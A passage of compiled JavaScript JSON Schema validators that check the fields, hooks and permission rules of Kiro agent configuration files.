{vErrors.push(err2);}errors++;}}else {const err3 = {instancePath:instancePath+"/name",schemaPath:"#/properties/name/type",keyword:"type",params:{type: "string"},schema:schema6.properties.name.type,parentSchema:schema6.properties.name,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.description !== undefined){let data1 = data.description;if((typeof data1 !== "string") && (data1 !== null)){const err4 = {instancePath:instancePath+"/description",schemaPath:"#/properties/description/type",keyword:"type",params:{type: schema6.properties.description.type},schema:schema6.properties.description.type,parentSchema:schema6.properties.description,data:data1};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}if(data.model !== undefined){let data2 = data.model;if((typeof data2 !== "string") && (data2 !== null)){const err5 = {instancePath:instancePath+"/model",schemaPath:"#/properties/model/type",keyword:"type",params:{type: schema6.properties.model.type},schema:schema6.properties.model.type,parentSchema:schema6.properties.model,data:data2};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data.welcomeMessage !== undefined){let data3 = data.welcomeMessage;if((typeof data3 !== "string") && (data3 !== null)){const err6 = {instancePath:instancePath+"/welcomeMessage",schemaPath:"#/properties/welcomeMessage/type",keyword:"type",params:{type: schema6.properties.welcomeMessage.type},schema:schema6.properties.welcomeMessage.type,parentSchema:schema6.properties.welcomeMessage,data:data3};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}if(data.prompt !== undefined){let data4 = data.prompt;if((typeof data4 !== "string") && (data4 !== null)){const err7 = {instancePath:instancePath+"/prompt",schemaPath:"#/properties/prompt/type",keyword:"type",params:{type: schema6.properties.prompt.type},schema:schema6.properties.prompt.type,parentSchema:schema6.properties.prompt,data:data4};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}if(data.mcpServers !== undefined){if(!(validate27(data.mcpServers, {instancePath:instancePath+"/mcpServers",parentData:data,parentDataProperty:"mcpServers",rootData}))){vErrors = vErrors === null ? validate27.errors : vErrors.concat(validate27.errors);errors = vErrors.length;}}if(data.includeMcpJson !== undefined){let data6 = data.includeMcpJson;if(typeof data6 !== "boolean"){const err8 = {instancePath:instancePath+"/includeMcpJson",schemaPath:"#/properties/includeMcpJson/type",keyword:"type",params:{type: "boolean"},schema:schema6.properties.includeMcpJson.type,parentSchema:schema6.properties.includeMcpJson,data:data6};if(vErrors === null){vErrors = [err8];}else {vErrors.push(err8);}errors++;}}if(data.systemPrompt !== undefined){let data7 = data.systemPrompt;if((typeof data7 !== "string") && (data7 !== null)){const err9 = {instancePath:instancePath+"/systemPrompt",schemaPath:"#/properties/systemPrompt/type",keyword:"type",params:{type: schema6.properties.systemPrompt.type},schema:schema6.properties.systemPrompt.type,parentSchema:schema6.properties.systemPrompt,data:data7};if(vErrors === null){vErrors = [err9];}else {vErrors.push(err9);}errors++;}}if(data.tools !== undefined){let data8 = data.tools;if(Array.isArray(data8)){const len0 = data8.length;for(let i0=0; i0<len0; i0++){let data9 = data8[i0];if(typeof data9 !== "string"){const err10 = {instancePath:instancePath+"/tools/" + i0,schemaPath:"#/properties/tools/items/type",keyword:"type",params:{type: "string"},schema:schema6.properties.tools.items.type,parentSchema:schema6.properties.tools.items,data:data9};if(vErrors === null){vErrors = [err10];}else {vErrors.push(err10);}errors++;}}}else {const err11 = {instancePath:instancePath+"/tools",schemaPath:"#/properties/tools/type",keyword:"type",params:{type: "array"},schema:schema6.properties.tools.type,parentSchema:schema6.properties.tools,data:data8};if(vErrors === null){vErrors = [err11];}else {vErrors.push(err11);}errors++;}}if(data.allowedTools !== undefined){let data10 = data.allowedTools;if(Array.isArray(data10)){const len1 = data10.length;for(let i1=0; i1<len1; i1++){let data11 = data10[i1];if(typeof data11 !== "string"){const err12 = {instancePath:instancePath+"/allowedTools/" + i1,schemaPath:"#/properties/allowedTools/items/type",keyword:"type",params:{type: "string"},schema:schema6.properties.allowedTools.items.type,parentSchema:schema6.properties.allowedTools.items,data:data11};if(vErrors === null){vErrors = [err12];}else {vErrors.push(err12);}errors++;}}}else {const err13 = {instancePath:instancePath+"/allowedTools",schemaPath:"#/properties/allowedTools/type",keyword:"type",params:{type: "array"},schema:schema6.properties.allowedTools.type,parentSchema:schema6.properties.allowedTools,data:data10};if(vErrors === null){vErrors = [err13];}else {vErrors.push(err13);}errors++;}}if(data.toolAliases !== undefined){let data12 = data.toolAliases;if(data12 && typeof data12 == "object" && !Array.isArray(data12)){for(const key1 in data12){let data13 = data12[key1];if(typeof data13 !== "string"){const err14 = {instancePath:instancePath+"/toolAliases/" + key1.replace(/~/g, "~0").replace(/\//g, "~1"),schemaPath:"#/properties/toolAliases/additionalProperties/type",keyword:"type",params:{type: "string"},schema:schema6.properties.toolAliases.additionalProperties.type,parentSchema:schema6.properties.toolAliases.additionalProperties,data:data13};if(vErrors === null){vErrors = [err14];}else {vErrors.push(err14);}errors++;}}}else {const err15 = {instancePath:instancePath+"/toolAliases",schemaPath:"#/properties/toolAliases/type",keyword:"type",params:{type: "object"},schema:schema6.properties.toolAliases.type,parentSchema:schema6.properties.toolAliases,data:data12};if(vErrors === null){vErrors = [err15];}else {vErrors.push(err15);}errors++;}}if(data.toolsSettings !== undefined){if(!(validate30(data.toolsSettings, {instancePath:instancePath+"/toolsSettings",parentData:data,parentDataProperty:"toolsSettings",rootData}))){vErrors = vErrors === null ? validate30.errors : vErrors.concat(validate30.errors);errors = vErrors.length;}}if(data.useLegacyMcpJson !== undefined){let data15 = data.useLegacyMcpJson;if(typeof data15 !== "boolean"){const err16 = {instancePath:instancePath+"/useLegacyMcpJson",schemaPath:"#/properties/useLegacyMcpJson/type",keyword:"type",params:{type: "boolean"},schema:schema6.properties.useLegacyMcpJson.type,parentSchema:schema6.properties.useLegacyMcpJson,data:data15};if(vErrors === null){vErrors = [err16];}else {vErrors.push(err16);}errors++;}}if(data.resources !== undefined){if(!(validate61(data.resources, {instancePath:instancePath+"/resources",parentData:data,parentDataProperty:"resources",rootData}))){vErrors = vErrors === null ? validate61.errors : vErrors.concat(validate61.errors);errors = vErrors.length;}}if(data.hooks !== undefined){let data17 = data.hooks;if(data17 && typeof data17 == "object" && !Array.isArray(data17)){for(const key2 in data17){if(!(((((key2 === "agentSpawn") || (key2 === "userPromptSubmit")) || (key2 === "preToolUse")) || (key2 === "postToolUse")) || (key2 === "stop"))){const err17 = {instancePath:instancePath+"/hooks/" + key2.replace(/~/g, "~0").replace(/\//g, "~1"),schemaPath:"#/properties/hooks/additionalProperties/not",keyword:"not",params:{},schema:schema6.properties.hooks.additionalProperties.not,parentSchema:schema6.properties.hooks.additionalProperties,data:data17[key2]};if(vErrors === null){vErrors = [err17];}else {vErrors.push(err17);}errors++;}}if(data17.agentSpawn !== undefined){if(!(validate63(data17.agentSpawn, {instancePath:instancePath+"/hooks/agentSpawn",parentData:data17,parentDataProperty:"agentSpawn",rootData}))){vErrors = vErrors === null ? validate63.errors : vErrors.concat(validate63.errors);errors = vErrors.length;}}if(data17.userPromptSubmit !== undefined){if(!(validate63(data17.userPromptSubmit, {instancePath:instancePath+"/hooks/userPromptSubmit",parentData:data17,parentDataProperty:"userPromptSubmit",rootData}))){vErrors = vErrors === null ? validate63.errors : vErrors.concat(validate63.errors);errors = vErrors.length;}}if(data17.preToolUse !== undefined){if(!(validate63(data17.preToolUse, {instancePath:instancePath+"/hooks/preToolUse",parentData:data17,parentDataProperty:"preToolUse",rootData}))){vErrors = vErrors === null ? validate63.errors : vErrors.concat(validate63.errors);errors = vErrors.length;}}if(data17.postToolUse !== undefined){if(!(validate63(data17.postToolUse, {instancePath:instancePath+"/hooks/postToolUse",parentData:data17,parentDataProperty:"postToolUse",rootData}))){vErrors = vErrors === null ? validate63.errors : vErrors.concat(validate63.errors);errors = vErrors.length;}}if(data17.stop !== undefined){if(!(validate63(data17.stop, {instancePath:instancePath+"/hooks/stop",parentData:data17,parentDataProperty:"stop",rootData}))){vErrors = vErrors === null ? validate63.errors : vErrors.concat(validate63.errors);errors = vErrors.length;}}}else {const err18 = {instancePath:instancePath+"/hooks",schemaPath:"#/properties/hooks/type",keyword:"type",params:{type: "object"},schema:schema6.properties.hooks.type,parentSchema:schema6.properties.hooks,data:data17};if(vErrors === null){vErrors = [err18];}else {vErrors.push(err18);}errors++;}}if(data.keyboardShortcut !== undefined){let data24 = data.keyboardShortcut;if((typeof data24 !== "string") && (data24 !== null)){const err19 = {instancePath:instancePath+"/keyboardShortcut",schemaPath:"#/properties/keyboardShortcut/type",keyword:"type",params:{type: schema6.properties.keyboardShortcut.type},schema:schema6.properties.keyboardShortcut.type,parentSchema:schema6.properties.keyboardShortcut,data:data24};if(vErrors === null){vErrors = [err19];}else {vErrors.push(err19);}errors++;}}}else {const err20 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema6.type,parentSchema:schema6,data};if(vErrors === null){vErrors = [err20];}else {vErrors.push(err20);}errors++;}validate21.errors = vErrors;return errors === 0;}const agentV3 = validate69;const schema20 = {"$schema":"http://json-schema.org/draft-07/schema#","title":"Kiro agent, V3 engine (.kiro/agents/**/*.json, or the front matter of *.md)","type":"object","properties":{"name":{"type":"string","minLength":1},"$schema":{},"description":{"type":["string","null"]},"model":{"type":["string","null"]},"welcomeMessage":{"type":["string","null"]},"prompt":{"type":["string","null"]},"mcpServers":{"$ref":"mcp.schema.json#/definitions/servers"},"includeMcpJson":{"type":"boolean","default":false},"tools":{"type":["array","string"],"items":{"type":"string"}},"excludedTools":{"type":"array","items":{"type":"string"}},"includePowers":{"type":"boolean","default":false},"permissions":{"type":"object","errorMessage":"Write `permissions: {rules: [...]}`.","required":["rules"],"properties":{"rules":{"$ref":"permissions.schema.json#/definitions/rules"},"policies":{"$ref":"permissions.schema.json#/definitions/presets"}},"additionalProperties":false},"resources":{"$ref":"agent-v2.schema.json#/definitions/resources"},"hooks":{"type":["array","object"],"items":{"$ref":"hooks.schema.json#/definitions/hook"},"additionalProperties":{"$ref":"agent-v2.schema.json#/definitions/hookList"}},"effortLevel":{"type":"string"},"dispatchKind":{"enum":["sub-agent","custom-agent","spec"]},"memory":{"type":"object"},"kiroUpgrade":{},"allowedTools":{},"toolsSettings":{},"toolAliases":{},"keyboardShortcut":{},"useLegacyMcpJson":{},"systemPrompt":{},"toolSchema":{}},"additionalProperties":false};function validate70(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!(validate24(data[key0], {instancePath:instancePath+"/" + key0.replace(/~/g, "~0").replace(/\//g, "~1"),parentData:data,parentDataProperty:key0,rootData}))){vErrors = vErrors === null ? validate24.errors : vErrors.concat(validate24.errors);errors = vErrors.length;}}}else {const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema8.type,parentSchema:schema8,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}validate70.errors = vErrors;return errors === 0;}const schema23 = {"type":"array","items":{"$ref":"#/definitions/rule"}};const schema24 = {"type":"object","required":["capability","effect"],"properties":{"capability":{"enum":["fs_read","fs_write","filesystem","shell","web_fetch","web_search","mcp","subagent","skill","power","context","diagnostics","sandbox_network","workflow","sessions","signin_method","builtin","all"],"type":"string"},"effect":{"enum":["allow","ask","deny","evaluate"]},"match":{"type":"array","items":{"type":"string"},"errorMessage":"Write `[\"pattern\"]`, even for one."},"exclude":{"type":"array","items":{"type":"string"},"errorMessage":"Write `[\"pattern\"]`, even for one."}},"additionalProperties":false};function validate75(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){if(data.capability === undefined){const err0 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "capability"},schema:schema24.required,parentSchema:schema24,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data.effect === undefined){const err1 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "effect"},schema:schema24.required,parentSchema:schema24,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}for(const key0 in data){if(!((((key0 === "capability") || (key0 === "effect")) || (key0 === "match")) || (key0 === "exclude"))){const err2 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema24,data};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}if(data.capability !== undefined){let data0 = data.capability;if(typeof data0 !== "string"){const err3 = {instancePath:instancePath+"/capability",schemaPath:"#/properties/capability/type",keyword:"type",params:{type: "string"},schema:schema24.properties.capability.type,parentSchema:schema24.properties.capability,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}if(!((((((((((((((((((data0 === "fs_read") || (data0 === "fs_write")) || (data0 === "filesystem")) || (data0 === "shell")) || (data0 === "web_fetch")) || (data0 === "web_search")) || (data0 === "mcp")) || (data0 === "subagent")) || (data0 === "skill")) || (data0 === "power")) || (data0 === "context")) || (data0 === "diagnostics")) || (data0 === "sandbox_network")) || (data0 === "workflow")) || (data0 === "sessions")) || (data0 === "signin_method")) || (data0 === "builtin")) || (data0 === "all"))){const err4 = {instancePath:instancePath+"/capability",schemaPath:"#/properties/capability/enum",keyword:"enum",params:{allowedValues: schema24.properties.capability.enum},schema:schema24.properties.capability.enum,parentSchema:schema24.properties.capability,data:data0};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}if(data.effect !== undefined){let data1 = data.effect;if(!((((data1 === "allow") || (data1 === "ask")) || (data1 === "deny")) || (data1 === "evaluate"))){const err5 = {instancePath:instancePath+"/effect",schemaPath:"#/properties/effect/enum",keyword:"enum",params:{allowedValues: schema24.properties.effect.enum},schema:schema24.properties.effect.enum,parentSchema:schema24.properties.effect,data:data1};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data.match !== undefined){let data2 = data.match;if(Array.isArray(data2)){const len0 = data2.length;for(let i0=0; i0<len0; i0++){let data3 = data2[i0];if(typeof data3 !== "string"){const err6 = {instancePath:instancePath+"/match/" + i0,schemaPath:"#/properties/match/items/type",keyword:"type",params:{type: "string"},schema:schema24.properties.match.items.type,parentSchema:schema24.properties.match.items,data:data3};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}}else {const err7 = {instancePath:instancePath+"/match",schemaPath:"#/properties/match/type",keyword:"type",params:{type: "array"},schema:schema24.properties.match.type,parentSchema:schema24.properties.match,data:data2};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}if(data.exclude !== undefined){let data4 = data.exclude;if(Array.isArray(data4)){const len1 = data4.length;for(let i1=0; i1<len1; i1++){let data5 = data4[i1];if(typeof data5 !== "string"){const err8 = {instancePath:instancePath+"/exclude/" + i1,schemaPath:"#/properties/exclude/items/type",keyword:"type",params:{type: "string"},schema:schema24.properties.exclude.items.type,parentSchema:schema24.properties.exclude.items,data:data5};if(vErrors === null){vErrors = [err8];}else {vErrors.push(err8);}errors++;}}}else {const err9 = {instancePath:instancePath+"/exclude",schemaPath:"#/properties/exclude/type",keyword:"type",params:{type: "array"},schema:schema24.properties.exclude.type,parentSchema:schema24.properties.exclude,data:data4};if(vErrors === null){vErrors = [err9];}else {vErrors.push(err9);}errors++;}}}else {const err10 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema24.type,parentSchema:schema24,data};if(vErrors === null){vErrors = [err10];}else {vErrors.push(err10);}errors++;}validate75.errors = vErrors;return errors === 0;}function validate80(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(Array.isArray(data)){const len0 = data.length;for(let i0=0; i0<len0; i0++){if(!(validate75(data[i0], {instancePath:instancePath+"/" + i0,parentData:data,parentDataProperty:i0,rootData}))){vErrors = vErrors === null ? validate75.errors : vErrors.concat(validate75.errors);errors = vErrors.length;}}}else {const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "array"},schema:schema23.type,parentSchema:schema23,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}validate80.errors = vErrors;return errors === 0;}const schema25 = {"type":"array","items":{"enum":["allow-all","read-workspace","edit-workspace","read-all","read-only-shell","dev-shell","approve-for-me"],"type":"string"}};function validate83(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(Array.isArray(data)){const len0 = data.length;for(let i0=0; i0<len0; i0++){let data0 = data[i0];if(typeof data0 !== "string"){const err0 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/type",keyword:"type",params:{type: "string"},schema:schema25.items.type,parentSchema:schema25.items,data:data0};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(!(((((((data0 === "allow-all") || (data0 === "read-workspace")) || (data0 === "edit-workspace")) || (data0 === "read-all")) || (data0 === "read-only-shell")) || (data0 === "dev-shell")) || (data0 === "approve-for-me"))){const err1 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/enum",keyword:"enum",params:{allowedValues: schema25.items.enum},schema:schema25.items.enum,parentSchema:schema25.items,data:data0};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}}else {const err2 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "array"},schema:schema25.type,parentSchema:schema25,data};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}validate83.errors = vErrors;return errors === 0;}function validate85(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(Array.isArray(data)){const len0 = data.length;for(let i0=0; i0<len0; i0++){let data0 = data[i0];if((typeof data0 !== "string") && (!(data0 && typeof data0 == "object" && !Array.isArray(data0)))){const err0 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/type",keyword:"type",params:{type: schema18.items.type},schema:schema18.items.type,parentSchema:schema18.items,data:data0};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(typeof data0 === "string"){if(!pattern1.test(data0)){const err1 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/pattern",keyword:"pattern",params:{pattern: "^(file|skill)://"},schema:"^(file|skill)://",parentSchema:schema18.items,data:data0};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data0 && typeof data0 == "object" && !Array.isArray(data0)){if(data0.type === undefined){const err2 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/required",keyword:"required",params:{missingProperty: "type"},schema:schema18.items.required,parentSchema:schema18.items,data:data0};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}if(data0.source === undefined){const err3 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/required",keyword:"required",params:{missingProperty: "source"},schema:schema18.items.required,parentSchema:schema18.items,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}for(const key0 in data0){if(!((((((((key0 === "type") || (key0 === "source")) || (key0 === "name")) || (key0 === "description")) || (key0 === "indexType")) || (key0 === "include")) || (key0 === "exclude")) || (key0 === "autoUpdate"))){const err4 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema18.items,data:data0};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}if(data0.type !== undefined){let data1 = data0.type;if("knowledgeBase" !== data1){const err5 = {instancePath:instancePath+"/" + i0+"/type",schemaPath:"#/items/properties/type/const",keyword:"const",params:{allowedValue: "knowledgeBase"},schema:"knowledgeBase",parentSchema:schema18.items.properties.type,data:data1};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data0.source !== undefined){let data2 = data0.source;if(typeof data2 !== "string"){const err6 = {instancePath:instancePath+"/" + i0+"/source",schemaPath:"#/items/properties/source/type",keyword:"type",params:{type: "string"},schema:schema18.items.properties.source.type,parentSchema:schema18.items.properties.source,data:data2};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}if(data0.indexType !== undefined){let data3 = data0.indexType;if(!((data3 === "fast") || (data3 === "best"))){const err7 = {instancePath:instancePath+"/" + i0+"/indexType",schemaPath:"#/items/properties/indexType/enum",keyword:"enum",params:{allowedValues: schema18.items.properties.indexType.enum},schema:schema18.items.properties.indexType.enum,parentSchema:schema18.items.properties.indexType,data:data3};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}if(data0.include !== undefined){let data4 = data0.include;if(Array.isArray(data4)){const len1 = data4.length;for(let i1=0; i1<len1; i1++){let data5 = data4[i1];if(typeof data5 !== "string"){const err8 = {instancePath:instancePath+"/" + i0+"/include/" + i1,schemaPath:"#/items/properties/include/items/type",keyword:"type",params:{type: "string"},schema:schema18.items.properties.include.items.type,parentSchema:schema18.items.properties.include.items,data:data5};if(vErrors === null){vErrors = [err8];}else {vErrors.push(err8);}errors++;}}}else {const err9 = {instancePath:instancePath+"/" + i0+"/include",schemaPath:"#/items/properties/include/type",keyword:"type",params:{type: "array"},schema:schema18.items.properties.include.type,parentSchema:schema18.items.properties.include,data:data4};if(vErrors === null){vErrors = [err9];}else {vErrors.push(err9);}errors++;}}if(data0.exclude !== undefined){let data6 = data0.exclude;if(Array.isArray(data6)){const len2 = data6.length;for(let i2=0; i2<len2; i2++){let data7 = data6[i2];if(typeof data7 !== "string"){const err10 = {instancePath:instancePath+"/" + i0+"/exclude/" + i2,schemaPath:"#/items/properties/exclude/items/type",keyword:"type",params:{type: "string"},schema:schema18.items.properties.exclude.items.type,parentSchema:schema18.items.properties.exclude.items,data:data7};if(vErrors === null){vErrors = [err10];}else {vErrors.push(err10);}errors++;}}}else {const err11 = {instancePath:instancePath+"/" + i0+"/exclude",schemaPath:"#/items/properties/exclude/type",keyword:"type",params:{type: "array"},schema:schema18.items.properties.exclude.type,parentSchema:schema18.items.properties.exclude,data:data6};if(vErrors === null){vErrors = [err11];}else {vErrors.push(err11);}errors++;}}if(data0.autoUpdate !== undefined){let data8 = data0.autoUpdate;if(typeof data8 !== "boolean"){const err12 = {instancePath:instancePath+"/" + i0+"/autoUpdate",schemaPath:"#/items/properties/autoUpdate/type",keyword:"type",params:{type: "boolean"},schema:schema18.items.properties.autoUpdate.type,parentSchema:schema18.items.properties.autoUpdate,data:data8};if(vErrors === null){vErrors = [err12];}else {vErrors.push(err12);}errors++;}}}}}else {const err13 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "array"},schema:schema18.type,parentSchema:schema18,data};if(vErrors === null){vErrors = [err13];}else {vErrors.push(err13);}errors++;}validate85.errors = vErrors;return errors === 0;}const schema30 = {"type":"object","required":["name","trigger","action"],"properties":{"name":{"type":"string"},"description":{"type":"string"},"trigger":{"enum":["SessionStart","SessionEnd","UserPromptSubmit","Stop","PreToolUse","PostToolUse","PreTaskExec","PostTaskExec","PostFileCreate","PostFileSave","PostFileDelete","Manual","PreCompact","PostCompact","PermissionRequest","sessionStart","agentSpawn","agentStop","stop","promptSubmit","userPromptSubmit","preToolUse","postToolUse","preTaskExecution","postTaskExecution","fileEdited","AfterFileEdit","fileCreated","fileDeleted","userTriggered"],"type":"string"},"matcher":{"type":"string"},"action":{"type":"object","allOf":[{"if":{"required":["type"],"properties":{"type":{"const":"command"}}},"then":{"required":["command"]}},{"if":{"required":["type"],"properties":{"type":{"const":"agent"}}},"then":{"required":["prompt"]}}],"required":["type"],"properties":{"type":{"enum":["command","agent"]},"command":{"type":"string"},"prompt":{"type":"string"}},"additionalProperties":false},"timeout":{"type":"integer","minimum":0,"default":60},"enabled":{"type":"boolean","default":true},"confirm":{"type":"object","properties":{"question":{"type":"string"},"options":{"type":"array"},"confirmCommand":{"type":"string"}},"additionalProperties":false}},"additionalProperties":false};function validate90(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){if(data.name === undefined){const err0 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "name"},schema:schema30.required,parentSchema:schema30,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data.trigger === undefined){const err1 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "trigger"},schema:schema30.required,parentSchema:schema30,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}if(data.action === undefined){const err2 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "action"},schema:schema30.required,parentSchema:schema30,data};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}for(const key0 in data){if(!((((((((key0 === "name") || (key0 === "description")) || (key0 === "trigger")) || (key0 === "matcher")) || (key0 === "action")) || (key0 === "timeout")) || (key0 === "enabled")) || (key0 === "confirm"))){const err3 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema30,data};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.name !== undefined){let data0 = data.name;if(typeof data0 !== "string"){const err4 = {instancePath:instancePath+"/name",schemaPath:"#/properties/name/type",keyword:"type",params:{type: "string"},schema:schema30.properties.name.type,parentSchema:schema30.properties.name,data:data0};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}if(data.description !== undefined){let data1 = data.description;if(typeof data1 !== "string"){const err5 = {instancePath:instancePath+"/description",schemaPath:"#/properties/description/type",keyword:"type",params:{type: "string"},schema:schema30.properties.description.type,parentSchema:schema30.properties.description,data:data1};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data.trigger !== undefined){let data2 = data.trigger;if(typeof data2 !== "string"){const err6 = {instancePath:instancePath+"/trigger",schemaPath:"#/properties/trigger/type",keyword:"type",params:{type: "string"},schema:schema30.properties.trigger.type,parentSchema:schema30.properties.trigger,data:data2};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}if(!((((((((((((((((((((((((((((((data2 === "SessionStart") || (data2 === "SessionEnd")) || (data2 === "UserPromptSubmit")) || (data2 === "Stop")) || (data2 === "PreToolUse")) || (data2 === "PostToolUse")) || (data2 === "PreTaskExec")) || (data2 === "PostTaskExec")) || (data2 === "PostFileCreate")) || (data2 === "PostFileSave")) || (data2 === "PostFileDelete")) || (data2 === "Manual")) || (data2 === "PreCompact")) || (data2 === "PostCompact")) || (data2 === "PermissionRequest")) || (data2 === "sessionStart")) || (data2 === "agentSpawn")) || (data2 === "agentStop")) || (data2 === "stop")) || (data2 === "promptSubmit")) || (data2 === "userPromptSubmit")) || (data2 === "preToolUse")) || (data2 === "postToolUse")) || (data2 === "preTaskExecution")) || (data2 === "postTaskExecution")) || (data2 === "fileEdited")) || (data2 === "AfterFileEdit")) || (data2 === "fileCreated")) || (data2 === "fileDeleted")) || (data2 === "userTriggered"))){const err7 = {instancePath:instancePath+"/trigger",schemaPath:"#/properties/trigger/enum",keyword:"enum",params:{allowedValues: schema30.properties.trigger.enum},schema:schema30.properties.trigger.enum,parentSchema:schema30.properties.trigger,data:data2};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}if(data.matcher !== undefined){let data3 = data.matcher;if(typeof data3 !== "string"){const err8 = {instancePath:instancePath+"/matcher",schemaPath:"#/properties/matcher/type",keyword:"type",params:{type: "string"},schema:schema30.properties.matcher.type,parentSchema:schema30.properties.matcher,data:data3};if(vErrors === null){vErrors = [err8];}else {vErrors.push(err8);}errors++;}}if(data.action !== undefined){let data4 = data.action;const _errs13 = errors;let valid2 = true;const _errs14 = errors;if(data4 && typeof data4 == "object" && !Array.isArray(data4)){let missing0;if((data4.type === undefined) && (missing0 = "type")){const err9 = {};if(vErrors === null){vErrors = [err9];}else {vErrors.push(err9);}errors++;}else {if(data4.type !== undefined){if("command" !== data4.type){const err10 = {};if(vErrors === null){vErrors = [err10];}else {vErrors.push(err10);}errors++;}}}}var _valid0 = _errs14 === errors;errors = _errs13;if(vErrors !== null){if(_errs13){vErrors.length = _errs13;}else {vErrors = null;}}if(_valid0){const _errs16 = errors;if(data4 && typeof data4 == "object" && !Array.isArray(data4)){if(data4.command === undefined){const err11 = {instancePath:instancePath+"/action",schemaPath:"#/properties/action/allOf/0/then/required",keyword:"required",params:{missingProperty: "command"},schema:schema30.properties.action.allOf[0].then.required,parentSchema:schema30.properties.action.allOf[0].then,data:data4};if(vErrors === null){vErrors = [err11];}else {vErrors.push(err11);}errors++;}}var _valid0 = _errs16 === errors;valid2 = _valid0;}if(!valid2){const err12 = {instancePath:instancePath+"/action",schemaPath:"#/properties/action/allOf/0/if",keyword:"if",params:{failingKeyword: "then"},schema:schema30.properties.action.allOf[0].if,parentSchema:schema30.properties.action.allOf[0],data:data4};if(vErrors === null){vErrors = [err12];}else {vErrors.push(err12);}errors++;}const _errs18 = errors;let valid4 = true;const _errs19 = errors;if(data4 && typeof data4 == "object" && !Array.isArray(data4)){let missing1;if((data4.type === undefined) && (missing1 = "type")){const err13 = {};if(vErrors === null){vErrors = [err13];}else {vErrors.push(err13);}errors++;}else {if(data4.type !== undefined){if("agent" !== data4.type){const err14 = {};if(vErrors === null){vErrors = [err14];}else {vErrors.push(err14);}errors++;}}}}var _valid1 = _errs19 === errors;errors = _errs18;if(vErrors !== null){if(_errs18){vErrors.length = _errs18;}else {vErrors = null;}}if(_valid1){const _errs21 = errors;if(data4 && typeof data4 == "object" && !Array.isArray(data4)){if(data4.prompt === undefined){const err15 = {instancePath:instancePath+"/action",schemaPath:"#/properties/action/allOf/1/then/required",keyword:"required",params:{missingProperty: 